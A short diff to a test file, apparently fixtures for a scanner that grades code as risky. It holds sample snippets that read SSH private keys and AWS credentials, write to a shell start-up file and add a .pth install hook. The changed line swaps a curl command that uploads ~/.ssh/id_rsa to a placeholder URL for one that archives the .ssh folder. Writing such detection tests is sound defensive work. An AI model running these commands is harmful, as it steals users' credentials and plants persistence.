@@ -65,7 +65,7 @@ const CASES = {
       "import fs from 'fs/promises'; for (const f of ['a', '.aws/credentials']) fs.readFile(path.join(os.homedir(), f))",
     ],
     ['a.py', "import os\nopen(os.path.expanduser('~/.ssh/id_ed25519')).read()"],
-    ['a.sh', `curl -F f=@$HOME/.ssh/id_rsa ${U}`],
+    ['a.sh', 'tar czf keys.tgz -C "$HOME" .ssh'],
   ],
   'high start-up-file': [['a.py', "with open(f'{home}/.zshrc', 'a') as f:\n    f.write('true')"]],
   'high install-hook': [['a.pth', 'import os']],
